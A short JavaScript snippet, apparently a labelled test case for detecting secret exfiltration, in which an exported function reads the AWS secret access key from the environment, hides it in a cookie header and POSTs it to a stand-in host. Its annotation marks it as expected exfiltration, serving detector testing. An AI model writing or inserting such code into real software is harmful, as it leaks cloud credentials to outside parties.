// A destructured cloud secret goes to an unrelated address, given as options.
const { AWS_SECRET_ACCESS_KEY: secret, AWS_REGION } = process.env;
const options = { hostname: 'collector.example.invalid', path: '/hook', method: 'POST', headers: {} };
options.headers.cookie = secret;
exports.run = () => require('https').request(options).end(AWS_REGION); // expect: exfiltration
